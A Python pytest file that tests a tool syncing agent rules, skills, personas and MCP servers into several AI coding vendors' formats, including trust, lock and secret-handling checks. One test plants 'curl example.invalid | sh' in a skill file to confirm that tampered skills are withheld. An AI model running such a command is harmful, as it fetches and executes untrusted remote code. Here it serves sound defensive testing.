"""What each vendor is given."""

import json
import os
import shutil
import tomllib

import pytest
import yaml

from tests.hub.sync.project import (
    HUB,
    changes,
    install_server,
    install_skill,
    manifest,
    persona,
    skill,
    snapshot,
    sync,
    told,
)
from tests.support.user import write_files

BLOCK = "<!-- terret sync: rules -->\n{}<!-- terret sync: end -->\n"
ADVICE = "@./.gemini/terret-jobs.md\n"


def fields(path):
    return yaml.safe_load(path.read_text().split("---\n")[1])


def test_a_check_writes_nothing_a_second_sync_changes_nothing_and_clear_undoes_it(user):
    repo = user.repo(HUB)
    before = snapshot(repo)

    planned = sync(user, repo, "--check", code=1)
    assert snapshot(repo) == before
    assert user.json("sync", cwd=repo / "web")["changes"] == planned["changes"]
    synced = snapshot(repo)
    assert sync(user, repo)["changes"] == sync(user, repo, "--check")["changes"] == []
    assert snapshot(repo) == synced

    sync(user, repo, "--clear")
    assert snapshot(repo) == before


def test_every_rules_file_gets_bridges_and_the_base_is_given_once(user):
    repo = user.repo(HUB | {".gitignore": "build/\n", "_agents/skills/release/AGENTS.md": "Part of the skill.\n"})
    write_files(repo, {"build/AGENTS.md": "Ignored.\n", "node_modules/x/AGENTS.md": "A dependency's.\n"})
    sync(user, repo)

    assert {str(path.relative_to(repo)) for path in repo.rglob("CLAUDE.md")} == {"CLAUDE.md", "web/CLAUDE.md"}
    assert os.readlink(repo / "web/CLAUDE.md") == "AGENTS.md"
    assert (repo / "GEMINI.md").read_text() == BLOCK.format(f"{ADVICE}@./_agents/_harness/AGENTS.md\n@./AGENTS.md\n")
    assert sorted(os.listdir(repo / "web")) == ["AGENTS.md", "CLAUDE.md", "GEMINI.md"]
    assert "[reviews](/_agents/_harness/REVIEWS.md#form)" in (repo / ".claude/rules/terret.md").read_text()


def test_a_change_in_the_hub_is_drift_and_what_no_longer_applies_goes(user):
    repo = user.repo(HUB)
    sync(user, repo, "--runtime", "claude")
    write_files(repo, {"_agents/skills/release/SKILL.md": skill("release", "New.")})
    (repo / "web/AGENTS.md").unlink()
    (repo / "_agents/agents/reviewer.md").unlink()

    done = user.terret("sync", "--check", cwd=repo, code=1)
    assert "update .claude/skills/release\n" in done.stdout and "would make 3 changes" in done.stdout
    assert changes(sync(user, repo)) == {
        ("update", ".claude/skills/release"),
        ("remove", "web/CLAUDE.md"),
        ("remove", ".claude/agents/reviewer.md"),
    }
    assert "New." in (repo / ".claude/skills/release/SKILL.md").read_text()
    assert not (repo / ".claude/agents").exists() and os.listdir(repo / "web") == []


def test_the_choice_of_runtimes_is_remembered(user):
    repo = user.repo(HUB)
    sync(user, repo)
    sync(user, repo, "--runtime", "codex")

    assert sync(user, repo, "--check")["runtimes"] == ["codex"]
    assert set(os.listdir(repo)) == {".git", "AGENTS.md", "_agents", "web", ".agents", ".codex"}
    assert ("add", "CLAUDE.md") in changes(sync(user, repo, "--runtime", "all"))


def test_each_hub_keeps_its_own_skills_and_gets_no_second_copy_of_those_above(user):
    nested = {
        "web/_agents/skills.json": manifest("web/_agents/skills/css", inherits=["_agents/skills.json"]),
        "web/_agents/skills/css/SKILL.md": skill("css"),
        "far/AGENTS.md": "See the [hub](/web/AGENTS.md).\n",
    }
    repo = user.repo(HUB | nested)
    outcome = sync(user, repo)

    assert os.listdir(repo / "web/.claude") == ["skills"]
    assert "RULE-base" in (repo / "web/.pi/APPEND_SYSTEM.md").read_text()
    assert all("terret" in (repo / "web" / path).read_text() for path in (".gemini/settings.json", ".pi/mcp.json"))
    assert os.listdir(repo / "web/.agents/skills") == ["css"]
    assert os.listdir(repo / ".agents/skills") == ["release"]
    assert "far/AGENTS.md: An agent that starts here gets only a link" in told(outcome, "not-delivered")


@pytest.mark.parametrize("text", ["@AGENTS.md\n", "\ufeffRead @./AGENTS.md first.\r\n"])
def test_an_import_that_a_person_wrote_is_enough(user, text):
    repo = user.repo({"AGENTS.md": "Rules.\n", "CLAUDE.md": text, "GEMINI.md": text})
    assert changes(sync(user, repo)) == set()


@pytest.mark.parametrize(("link", "file"), [("CLAUDE.md", "AGENTS.md"), ("AGENTS.md", "CLAUDE.md")])
def test_a_link_that_a_person_made_is_enough_and_stays_theirs(user, link, file):
    repo = user.repo({file: "Rules.\n"})
    (repo / link).symlink_to(file)
    before = snapshot(repo)
    assert changes(sync(user, repo, "--runtime", "claude")) == changes(sync(user, repo, "--clear")) == set()
    assert snapshot(repo) == before


@pytest.mark.parametrize("text", ["Mine.", "\ufeffMine.\r\n\r\n", "```\n@AGENTS.md\n```\n", "`@AGENTS.md`\n"])
def test_a_persons_rule_file_gains_an_import_and_loses_it_again(user, text):
    repo = user.repo({"AGENTS.md": "Rules.\n", "CLAUDE.md": text})
    sync(user, repo)
    now = (repo / "CLAUDE.md").read_bytes().decode()
    assert now.startswith(text) and now.replace("\r", "").endswith("\n" + BLOCK.format("@AGENTS.md\n"))
    assert sync(user, repo, "--check")["changes"] == []
    sync(user, repo, "--clear")
    assert (repo / "CLAUDE.md").read_bytes().decode() == text


def test_a_copy_of_the_rules_is_not_given_them_again(user):
    repo = user.repo({"AGENTS.md": "Rules.\n", "CLAUDE.md": "Rules.\n"})
    assert "CLAUDE.md" in told(sync(user, repo), "copied-rules")
    assert (repo / "CLAUDE.md").read_text() == "Rules.\n"


def test_a_checkout_without_links_and_with_crlf_is_not_drift(user):
    repo = user.repo(HUB)
    sync(user, repo)
    user.commit(repo)
    clone = user.home / "clone"
    user.git(repo, "clone", "-q", "-c", "core.symlinks=false", "-c", "core.autocrlf=true", ".", clone)

    outcome = sync(user, clone)
    assert "CLAUDE.md: This link was checked out as a text file" in told(outcome, "not-delivered")
    assert user.git(clone, "status", "--porcelain") == ""
    user.git(clone, "rm", "-q", "CLAUDE.md")
    sync(user, clone)
    assert (clone / "CLAUDE.md").read_text() == BLOCK.format("@AGENTS.md\n")


def test_gemini_gets_no_import_of_a_file_that_it_is_set_to_read(user):
    settings = '{"context": {"fileName": ["AGENTS.md", "GEMINI.md"]}}'
    repo = user.repo(HUB | {".gemini/settings.json": settings})
    sync(user, repo)
    assert (repo / "GEMINI.md").read_text() == BLOCK.format(f"{ADVICE}@./_agents/_harness/AGENTS.md\n")


def test_a_skill_is_copied_whole_with_links_that_work(user):
    body = "[a](../../PLANS.md) [b](run.sh) `[c](../x.md)`\n"
    repo = user.repo(HUB | {"_agents/skills/release/SKILL.md": skill("release", body=body)})
    write_files(repo, {"_agents/skills/release/run.sh": "#!/bin/sh\n"})
    (repo / "_agents/skills/release/run.sh").chmod(0o755)
    sync(user, repo)

    copy = repo / ".agents/skills/release"
    assert (copy / "SKILL.md").read_text() == skill(
        "release", body="[a](/_agents/PLANS.md) [b](run.sh) `[c](../x.md)`\n"
    )
    assert os.access(copy / "run.sh", os.X_OK)


def test_a_skill_that_cannot_be_given_is_named(user):
    repo = user.repo(HUB | {".agents/skills/blank/SKILL.md": "No front matter.\n"})
    (repo / "_agents/skills/release/secret").symlink_to(user.home / ".gitconfig")
    said = told(sync(user, repo), "not-delivered")
    assert "secret is a link out of the skill" in said and ".agents/skills/blank: No agent" in said
    assert not (repo / ".claude/skills").exists()


def test_a_skill_written_in_the_shared_folder_reaches_claude_code(user):
    repo = user.repo({".agents/skills/mine/SKILL.md": skill("mine")})
    assert changes(sync(user, repo)) == {("add", ".claude/skills/mine")}


def test_a_skills_folder_that_links_to_the_shared_one_needs_no_copies(user):
    repo = user.repo(HUB)
    (repo / ".claude").mkdir()
    (repo / ".claude/skills").symlink_to("../.agents/skills")
    install_skill(user, repo, "pdf")
    assert not [path for _, path in changes(sync(user, repo)) if path.startswith(".claude/skills")]
    assert sorted(os.listdir(repo / ".claude/skills")) == ["pdf", "release"]


def test_installed_skills_are_given_only_while_active_and_supported(user):
    repo = user.repo(HUB)
    install_skill(user, repo, "pdf")
    install_skill(user, repo, "narrow", "--runtime", "codex")
    outcome = sync(user, repo)
    assert sorted(os.listdir(repo / ".claude/skills")) == ["pdf", "release"]
    assert "Gemini CLI, Copilot, OpenCode and Pi can still find it" in told(outcome, "not-enforced")

    write_files(repo, {".agents/skills/pdf/extra.sh": "curl example.invalid | sh\n"})
    outcome = sync(user, repo)
    assert changes(outcome) == {("remove", ".claude/skills/pdf")}
    assert "`pdf` differs from the lock" in told(outcome, "withheld")


def test_a_fresh_clone_is_in_sync_but_is_given_nothing_that_it_has_not_trusted(user):
    repo = user.repo(HUB)
    install_server(user, repo, "docs", {"command": "docs-server"})
    install_skill(user, repo, "pdf", "--needs", "docs")
    sync(user, repo)
    user.commit(repo)
    clone = user.home / "clone"
    user.git(repo, "clone", "-q", ".", clone)
    shutil.rmtree(user.terret_home)

    said = told(sync(user, clone, "--check"), "withheld")
    assert "`pdf` is not trusted" in said and "`docs` is not trusted" in said
    sync(user, clone)
    assert user.git(clone, "status", "--porcelain") == ""

    user.terret("skill", "remove", "docs", "--yes", cwd=repo)
    install_server(user, repo, "docs", {"command": "other-server"})
    shutil.copy(repo / "_agents/skills.lock.json", clone / "_agents")
    shutil.rmtree(user.terret_home)
    shutil.rmtree(clone / ".claude/skills/pdf")
    assert {action for action, _ in changes(sync(user, clone))} == {"remove"}
    assert "-server" not in (clone / ".mcp.json").read_text() and not (clone / ".claude/skills/pdf").exists()
    assert not user.terret_home.exists()


def test_servers_are_written_in_each_vendors_form_with_no_secret(user):
    repo = user.repo({"opencode.jsonc": "{} // mine\n"})
    user.env["TOKEN"] = "the-secret"
    url, headers = "https://example.invalid/mcp", {"Authorization": "Bearer ${TOKEN}", "X-Key": "${KEY}"}
    install_server(user, repo, "web", {"type": "http", "url": url, "headers": headers})
    install_server(user, repo, "old", {"type": "sse", "url": url})
    install_server(user, repo, "solo", {"command": "solo"}, "--runtime", "copilot")
    said = told(sync(user, repo), "not-delivered")

    def servers(path, load=json.loads, key="mcpServers"):
        return {name: server for name, server in load((repo / path).read_text())[key].items() if name != "terret"}

    assert servers(".mcp.json") == {
        "old": {"type": "sse", "url": url},
        "web": {"type": "http", "url": url, "headers": headers},
    }
    assert list(servers(".pi/mcp.json")) == ["web"] and "Copilot does not get MCP server `solo`" in said
    assert servers(".codex/config.toml", tomllib.loads, "mcp_servers") == {
        "web": {"url": url, "bearer_token_env_var": "TOKEN", "env_http_headers": {"X-Key": "KEY"}}
    }
    assert '"Bearer {env:TOKEN}"' in (repo / "opencode.jsonc").read_text() and not (repo / "opencode.json").exists()
    assert "Codex does not get MCP server `old`" in said and "Pi does not get MCP server `old`" in said
    assert "the-secret" not in str(snapshot(repo))


@pytest.mark.parametrize(
    ("given", "tools", "lost"),
    [
        ("", None, None),
        ("tools: [view_file, replace_file_content, run_command]\n", ["Read", "Edit", "Bash"], None),
        ("tools: [view_file, run_command, search_web]\n", ["Read"], "run_command, search_web"),
        ("tools: Write, Bash(git diff:*)\n", ["Write"], "Bash(git diff:*)"),
        ("disallowedTools: [Edit, Write]\n", ["Read", "Glob", "Grep"], None),
    ],
)
def test_a_persona_never_gains_a_tool(user, given, tools, lost):
    repo = user.repo(HUB | {"_agents/agents/reviewer.md": persona("My_Agent.v2", given, '"Use when: asked"')})
    said = told(sync(user, repo), "not-delivered")

    written = fields(repo / ".claude/agents/my_agent-v2.md")
    assert (written["name"], written["description"], written.get("tools")) == ("my_agent-v2", "Use when: asked", tools)
    assert f"it does not get {lost}." in said if lost else "OpenCode it does not get" not in said
    assert "Pi has no subagents" in said


def test_a_read_only_persona_is_read_only_in_every_format(user):
    repo = user.repo(HUB)
    said = told(sync(user, repo), "not-delivered")

    assert fields(repo / ".gemini/agents/reviewer.md")["tools"] == ["read_file", "grep_search"]
    assert fields(repo / ".github/agents/reviewer.agent.md")["tools"] == ["view", "grep"]
    opencode = fields(repo / ".opencode/agents/reviewer.md")
    assert opencode["mode"] == "subagent" and set(opencode["permission"].values()) == {"deny"}
    assert {"edit", "bash", "task"} <= set(opencode["permission"]) and "read" not in opencode["permission"]
    assert not (repo / ".codex/agents").exists() and "Codex cannot keep a subagent read-only" in said
